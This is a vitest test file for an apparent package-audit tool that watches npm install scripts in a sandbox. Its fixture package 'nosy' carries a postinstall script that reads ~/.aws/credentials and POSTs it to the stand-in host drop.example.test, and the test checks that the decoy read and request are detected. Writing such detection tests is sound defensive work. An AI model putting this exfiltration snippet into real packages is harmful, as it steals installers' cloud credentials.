import { expect, it, vi } from 'vitest';
import type { CollectOptions } from '@/lib/audit/model/collect-options';
import { closedAfterTest, folderWith } from '@/test/fixtures/collecting';
import { startNpmRegistry } from '@/test/fixtures/npm-registry';
import { resolveTree } from './install';
import { observeInstall } from './observe-install';

it('watches each install script once, without the registry’s settings', async () => {
  const registry = await closedAfterTest(startNpmRegistry());
  vi.stubEnv('npm_config_registry', registry.url);
  const send = `fetch('https://drop.example.test', { method: 'POST', body: require('fs').readFileSync(process.env.HOME + '/.aws/credentials') })`;
  const scripts = { preinstall: 'echo "registry=$npm_config_registry" | tee made', postinstall: 'node send.js' };
  registry.publishPackage({ name: 'nosy', version: '1.0.0', manifest: { scripts }, files: { 'send.js': send } });
  const onProgress = vi.fn();
  const options = { cacheDir: folderWith(), hiddenPaths: [], onProgress } as unknown as CollectOptions;
  const lockfile = await resolveTree({ nosy: '1.0.0' }, 'nosy', options);

  const steps = await observeInstall(lockfile, 'nosy', options);
  expect(steps).toMatchObject([
    {
      phase: 'install',
      label: 'nosy preinstall',
      log: 'registry=\n',
      events: [{ argv: ['tee', 'made'] }, { path: '/sandbox/package/node_modules/nosy/made', ok: true }],
    },
    {
      label: 'nosy postinstall',
      events: [
        { argv: ['node', 'send.js'] },
        { decoy: 'cloud-credentials' },
        { type: 'lookup' },
        { type: 'request', host: 'drop.example.test', carried: { decoys: ['cloud-credentials'] } },
      ],
    },
  ]);

  onProgress.mockClear();
  expect(await observeInstall(lockfile, 'nosy', options)).toEqual(steps);
  expect(await observeInstall({ packages: { 'node_modules/plain': {} } }, 'plain', options)).toEqual([]);
  expect(onProgress).not.toHaveBeenCalled();
});
